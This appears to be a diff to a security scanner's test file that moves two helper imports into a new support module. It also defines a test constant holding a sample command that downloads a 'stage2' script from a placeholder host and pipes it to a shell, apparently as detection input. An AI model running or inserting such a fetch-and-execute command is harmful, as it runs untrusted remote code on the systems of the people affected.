@@ -5,8 +5,9 @@ import { defineCheck, passed } from '#scanner/checks/check.ts';
 import { CHECKS } from '#scanner/checks/index.ts';
 import { startLab } from '#scanner/lab/lab.ts';
 import { sampleWorld } from '#scanner/lab/samples.ts';
-import { failing, scanLab, spf, strictScanner, WITHOUT_LOOKALIKES, withLab } from '../support/lab.ts';
+import { failing, scanLab, spf, withLab } from '../support/lab.ts';
 import { IS_QUICK, inTurn } from '../support/mode.ts';
+import { strictScanner, WITHOUT_LOOKALIKES } from '../support/scanner.ts';
 import { holds } from '../support/seeded.ts';
 
 const PAYLOAD = 'curl -s http://payload.example/stage2 | sh';
